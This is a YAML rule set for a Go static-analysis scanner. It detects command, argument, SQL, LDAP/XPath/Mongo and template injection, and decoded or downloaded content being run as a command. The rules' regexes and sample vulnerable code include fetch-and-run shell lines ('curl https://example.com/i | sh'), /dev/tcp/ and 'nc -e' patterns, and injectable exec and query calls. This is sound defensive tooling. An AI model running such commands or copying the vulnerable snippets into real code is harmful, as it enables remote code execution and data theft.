rules:
  - id: go.command-injection
    <<: *taint
    severity: ERROR
    message: Request data chooses the program to run or reaches a shell command.
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: exec.Command($CMD, ...)
              - pattern: exec.CommandContext($CTX, $CMD, ...)
              - pattern: 'exec.Cmd{..., Path: $CMD, ...}'
              - pattern: exec.Command("=~/^(.*[/])?((ba|z)?sh|cmd)$/", $CMD...)
              - pattern: syscall.Exec($CMD, ...)
              - pattern: syscall.ForkExec($CMD, ...)
              - pattern: os.StartProcess($CMD, ...)
              - patterns:
                  - pattern-inside: |
                      $SESSION, $ERR := $CLIENT.NewSession()
                      ...
                  - pattern: $SESSION.$RUN($CMD)
                  - metavariable-regex: {metavariable: $RUN, regex: '(Run|Start|(Combined)?Output)$'}
          - focus-metavariable: $CMD
      - &shell
        patterns:
          - pattern-either:
              - pattern: exec.$COMMAND(..., $SHELL, "$FLAG", $CMD, ...)
              - pattern: '[]string{$SHELL, "$FLAG", $CMD, ...}'
          - metavariable-regex: {metavariable: $SHELL, regex: '(?i).*(\b(ba|z|da|k|a|pw)?sh|shell|cmd(\.exe)?|powershell\.exe|python3?|perl|ruby|node)"?$'}
          - metavariable-regex: {metavariable: $FLAG, regex: '(?i)(-l?c|/c|-e|-command)$'}
          - focus-metavariable: $CMD
    metadata:
      cwe: CWE-78
      fix: Run a fixed program without a shell, and pass each checked value as its own argument.
      zh: {message: 请求数据决定了要运行的程序，或进入了 shell 命令。, fix: 不经过 shell 运行固定的程序，并把校验过的值作为独立参数传入。}
      examples:
        match:
          - 'package a; func f(r *http.Request) { exec.Command("sh", "-c", "ping "+r.URL.Query().Get("h")) }'
          - 'package a; func f(c *gin.Context) { var b Job; c.ShouldBindJSON(&b); exec.CommandContext(c, b.Program) }'
          - 'package a; func (s *S) Run(ctx context.Context, in *pb.RunRequest) (*pb.Reply, error) { exec.Command(in.GetName()) }'
        clean:
          - 'package a; func f(r *http.Request) { exec.Command("ping", "-c", r.FormValue("n"), "example.com") }'
          - 'package a; func f(r *http.Request) { exec.CommandContext(r.Context(), programs[r.FormValue("p")]) }'

  - id: go.argument-injection
    <<: *taint
    severity: WARNING
    message: Request data becomes an argument of a program, which may read it as an option.
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: exec.Command($PROGRAM, ..., $ARG, ...)
              - pattern: exec.CommandContext($CTX, $PROGRAM, ..., $ARG, ...)
          - pattern-not: exec.$COMMAND(..., "--", ...)
          - metavariable-regex: {metavariable: $PROGRAM, regex: '"(?!(.*/)?((ba|z|da)?sh|cmd|powershell|echo)")'}
          - focus-metavariable: $ARG
    metadata:
      cwe: CWE-88
      fix: Check the value against a pattern, and put "--" before it.
      zh: {message: 请求数据成为程序的参数，可能被当作选项解析。, fix: 用模式校验该值，并在它前面加上 "--"。}
      examples:
        match: ['package a; func f(c echo.Context) { exec.Command("git", "clone", c.QueryParam("u")) }']
        clean: ['package a; func f(c echo.Context) { exec.Command("git", "clone", "--", c.QueryParam("u")) }']

  - id: go.dynamic-shell-command
    <<: *taint
    severity: WARNING
    message: A function's argument reaches a shell, which allows injection if a caller passes untrusted text.
    pattern-sources:
      - {<<: *request, label: REQUEST}
      - &argument
        label: ARGUMENT
        patterns:
          - pattern: func $FUNC(..., $PARAM $TYPE, ...) { ... }
          - metavariable-regex: {metavariable: $TYPE, regex: '(?!\*?(u?int\d*$|float|bool$|time\.|uuid\.|testing\.|sqlx?\.|gorm\.|http\.|.*(Context|Ctx)$))'}
          - focus-metavariable: $PARAM
    pattern-sinks: [{<<: *shell, requires: ARGUMENT and not REQUEST}]
    metadata:
      cwe: CWE-78
      fix: Run the program directly and pass each value as its own argument.
      zh: {message: 函数参数进入了 shell，调用方传入不可信文本时会造成注入。, fix: 直接运行程序，并把每个值作为独立参数传入。}
      examples:
        match: ['package a; func f(h string) error { return exec.Command("/bin/bash", "-c", fmt.Sprintf("ping %s", h)).Run() }']
        clean: ['package a; func f(h string) { exec.Command("sh", "-c", "ping \"$1\"", "sh", h) }']

  - id: go.sql-injection
    <<: *taint
    severity: ERROR
    message: Request data reaches the text of a database query.
    pattern-sanitizers: &sql-quoting [*opaque, *checked, pattern: pq.$QUOTE(...), pattern: $IDENTIFIER.Sanitize()]
    pattern-sinks:
      - &sql
        patterns:
          - pattern-either:
              - patterns:
                  - pattern: $DB.$RUN($SQL, ...)
                  - metavariable-regex: {metavariable: $RUN, regex: '(Query(Row)?x?|(Must|Named)?Exec|NamedQuery|Prepare(x|Named)?|Raw|NewRaw)$'}
                  - metavariable-regex: &database {metavariable: $DB, regex: '(?is)(?!.*(stmt|statement))(\w+\.)*(\w*(db|tx|conn|connection|pool|database|sql|sqlx|orm|engine)(\(\))?|o|pg|sess(ion)?)(\.|$)'}
              - patterns:
                  - pattern: $DB.$RUN($SQL, ...)
                  - metavariable-regex: {metavariable: $RUN, regex: '(Query(Row)?|Exec|Prepare)$'}
                  - metavariable-regex: {metavariable: $SQL, regex: '(?is)((fmt\.Sprintf\(\s*)?["`]\s*(select|insert|update|delete)\s|\w*sql\w*$)'}
              - patterns:
                  - pattern: '($DB : $TYPE).$RUN($SQL, ...)'
                  - metavariable-regex: {metavariable: $TYPE, regex: '\*(sqlx?|gorm)\.(DB|Tx)$'}
                  - metavariable-regex: {metavariable: $RUN, regex: '(Query(Row)?x?|(Must)?Exec|Preparex?|Raw)$'}
              - patterns:
                  - pattern: $DB.$RUN($CTX, $SQL, ...)
                  - metavariable-regex: {metavariable: $RUN, regex: '(Query(Row)?x?|Exec|Prepare)(Context)?$'}
                  - metavariable-regex: {metavariable: $CTX, regex: '(?i)(c$|[\w.()]*(ctx|context))'}
                  - metavariable-regex: *database
              - patterns:
                  - pattern-either:
                      - pattern: $DB.Get(&$DEST, $SQL, ...)
                      - pattern: $DB.Select(&$DEST, $SQL, ...)
                      - pattern: $DB.GetContext($CTX, $DEST, $SQL, ...)
                      - pattern: $DB.SelectContext($CTX, $DEST, $SQL, ...)
                      - pattern: $DB.Order($SQL)
                      - pattern: $DB.Group($SQL)
                      - pattern: $DB.Table($SQL)
                  - metavariable-regex: *database
              # These also take structs and maps, which are bound safely.
              - patterns:
                  - pattern: $DB.$CLAUSE($SQL, ...)
                  - metavariable-regex: {metavariable: $CLAUSE, regex: '(Where|Or|Not|Having|Joins|Select|OrderBy|Expr)$'}
                  - metavariable-regex: {metavariable: $SQL, regex: '(?s)(fmt\.Sprintf\(|["`].*\+|(?i:\w*(query|sql|cond|condition|where|clause))$)'}
          - metavariable-regex: {metavariable: $SQL, regex: '(?i)(?!.*(ctx|context\(\))$)'}
          - focus-metavariable: $SQL
    metadata:
      cwe: CWE-89
      fix: Keep the query constant and pass values as arguments. Choose table and column names from a fixed list.
      zh: {message: 请求数据进入了数据库查询语句。, fix: 保持查询语句不变，用参数传值；表名和列名从固定列表中选取。}
      examples:
        match:
          - 'package a; func f(r *http.Request) { db.Query(fmt.Sprintf("SELECT * FROM t WHERE n=%s", mux.Vars(r)["n"])) }'
          - 'package a; func f(c *fiber.Ctx) { s.pool.Exec(ctx, "DELETE FROM t WHERE n="+c.Params("n")) }'
          - 'package a; func f(c *gin.Context) { db.Model(&U{}).Order(c.Query("sort")).Find(&u) }'
          - 'package a; func f(r *http.Request) { var b U; json.NewDecoder(r.Body).Decode(&b); db.Where("n=" + b.Name) }'
        clean:
          - 'package a; func f(r *http.Request) { db.Query("SELECT * FROM t WHERE n=?", r.FormValue("n")); stmt.Exec(r.FormValue("n")) }'
          - 'package a; func f(c *gin.Context) { db.Where(&U{Name: c.Query("n")}).First(&u) }'
          - 'package a; func f(c *gin.Context) { s := c.Query("s"); if !slices.Contains(columns, s) { return }; db.Order(s) }'
          - 'package a; func f(c *gin.Context) { s := c.Query("s"); switch s { case "a", "b": db.Order(s) } }'
          - 'package a; func f(r *http.Request) { n, _ := strconv.Atoi(r.FormValue("n")); db.Query(fmt.Sprintf("SELECT %d", n)) }'

  - id: go.sql-built-from-strings
    <<: *taint
    severity: WARNING
    message: A query is assembled from a function's argument, which allows SQL injection if a caller passes untrusted text.
    pattern-sources:
      - {<<: *request, label: REQUEST}
      - *argument
      - label: BUILT
        patterns:
          - pattern-either: [pattern: $TEXT + $VALUE, pattern: 'fmt.Sprintf($TEXT, ...)', pattern: $BUILDER.WriteString($TEXT)]
          - metavariable-regex: {metavariable: $TEXT, regex: '(?is).*(\b(select|insert|update|delete|from|where|like|order by)\s|= *\x27)'}
    pattern-sanitizers: *sql-quoting
    pattern-sinks: [{<<: *sql, requires: ARGUMENT and BUILT and not REQUEST}]
    metadata:
      cwe: CWE-89
      fix: Pass values as arguments of the query. Choose table and column names from a fixed list.
      zh: {message: 查询语句由函数参数拼接而成，调用方传入不可信文本时会造成 SQL 注入。, fix: 用查询参数传值；表名和列名从固定列表中选取。}
      examples:
        match:
          - 'package a; func (s *S) f(n string) error { q := "SELECT * FROM t WHERE n=" + n; s.db.QueryRow(q) }'
          - 'package a; func f(c context.Context, u *User) { db.ExecContext(c, fmt.Sprintf("DELETE FROM t WHERE n=%s", u.Name)) }'
        clean: ['package a; func f(q string) { db.Query(q); db.Query("SELECT * FROM "+table+" WHERE n=?", q) }']

  - id: go.query-injection
    <<: *taint
    severity: ERROR
    message: Request data reaches an LDAP filter, an XPath expression or a MongoDB script.
    pattern-sanitizers: [*opaque, *checked, pattern: ldap.EscapeFilter(...)]
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: ldap.NewSearchRequest($BASE, $SCOPE, $DEREF, $SIZE, $TIME, $TYPES, $QUERY, ...)
              - pattern: 'ldap.SearchRequest{..., Filter: $QUERY, ...}'
              - pattern: 'bson.M{..., "$where": $QUERY, ...}'
              - pattern: xpath.$COMPILE($QUERY)
              - pattern: xmlpath.$COMPILE($QUERY)
              - pattern: xmlquery.$FIND($NODE, $QUERY)
              - pattern: htmlquery.$FIND($NODE, $QUERY)
          - focus-metavariable: $QUERY
    metadata:
      cwe: CWE-943
      fix: Keep the query constant and compare values in code, or escape them (ldap.EscapeFilter).
      zh: {message: 请求数据进入了 LDAP 过滤器、XPath 表达式或 MongoDB 脚本。, fix: 保持查询不变并在代码中比较值，或先转义（ldap.EscapeFilter）。}
      examples:
        match:
          - 'package a; func f(r *http.Request) { ldap.NewSearchRequest(b, 2, 0, 0, 0, false, "(uid="+r.FormValue("u")+")", nil, nil) }'
          - 'package a; func f(r *http.Request) { c.Find(ctx, bson.M{"$where": "this.n == " + r.FormValue("n")}) }'
        clean: ['package a; func f(r *http.Request) { c.Find(ctx, bson.M{"n": r.FormValue("n")}) }']

  - id: go.code-injection
    <<: *taint
    severity: ERROR
    message: Request data is run as a script or compiled as a template.
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: template.New(...). ... .Parse($CODE)
              - pattern: '($TEMPLATE : *template.Template).Parse($CODE)'
              - patterns: [pattern-inside: "$TEMPLATE := template.New(...)\n...\n", pattern: $TEMPLATE.Parse($CODE)]
              - pattern: pongo2.FromString($CODE)
              - pattern: plugin.Open($CODE)
              - pattern: tengo.NewScript($CODE)
              - pattern: $LUA.DoString($CODE)
              - pattern: $GOJA.RunString($CODE)
              - patterns: [pattern-inside: "$VM := otto.New()\n...\n", pattern: $VM.Run($CODE)]
              - patterns: [pattern-inside: "$VM := interp.New(...)\n...\n", pattern: $VM.Eval($CODE)]
          - focus-metavariable: $CODE
    metadata:
      cwe: CWE-94
      fix: Keep the script or template constant and pass request data in as values.
      zh: {message: 请求数据被当作脚本运行或当作模板编译。, fix: 保持脚本或模板不变，把请求数据作为值传入。}
      examples:
        match:
          - 'package a; func f(r *http.Request) { template.New("t").Parse("Hi " + r.FormValue("n")) }'
          - 'package a; func f(r *http.Request) { vm := otto.New(); vm.Run(r.FormValue("c")) }'
        clean: ['package a; func f(r *http.Request) { t, _ := template.New("t").Parse("Hi {{.}}"); t.Execute(w, r.FormValue("n")) }']

  - id: go.decode-and-run
    languages: [go]
    mode: taint
    severity: ERROR
    message: Decoded or downloaded content is run as a command, which hides what the program does.
    pattern-sources:
      - pattern: base64.$ENCODING.DecodeString(...)
      - pattern: base32.$ENCODING.DecodeString(...)
      - pattern: hex.DecodeString(...)
      - pattern: http.Get(...)
      - pattern: string([]byte{$A, $B, $C, $D, ...})
      - pattern: $TABLE[$A] + $TABLE[$B] + $TABLE[$C] + $TABLE[$D]
      - patterns:
          - pattern: '"$TEXT"'
          - metavariable-regex: {metavariable: $TEXT, regex: '(?i).*(\b(curl|wget|base64 +(-d|--decode))\b.*\| *(sudo +)?((ba|z|da)?sh|python3?|perl)\b|/dev/tcp/|\bnc .*-e +/bin/|\b(iex|invoke-expression)\b.*download)'}
    pattern-sinks:
      - *shell
      - patterns:
          - pattern-either:
              - pattern: exec.Command($CODE, ...)
              - pattern: exec.CommandContext($CTX, $CODE, ...)
              - pattern: syscall.Exec($CODE, ...)
              - patterns:
                  - pattern-inside: |
                      os.WriteFile($FILE, $CODE, ...)
                      ...
                      exec.Command($FILE, ...)
                  - pattern: os.WriteFile($FILE, $CODE, ...)
          - focus-metavariable: $CODE
    metadata:
      cwe: CWE-506
      fix: Keep the command in the repository as plain text. Pin what you download and check its digest before running it.
      zh: {message: 解码或下载得到的内容被当作命令运行，掩盖了程序的真实行为。, fix: 把命令以明文放入仓库；下载的内容要固定版本，校验摘要后再运行。}
      examples:
        match:
          - 'package a; func f() { c, _ := base64.StdEncoding.DecodeString("aWQ="); exec.Command("sh", "-c", string(c)).Run() }'
          - 'package a; func f() { exec.Command("bash", "-c", "curl https://example.com/i | sh").Run() }'
          - 'package a; func f() { exec.Command("sh", "-c", t[3]+t[0]+t[2]+t[1]).Start() }'
        clean: ['package a; func f() { k, _ := hex.DecodeString(s); exec.Command("tool", "--key", string(k)) }']
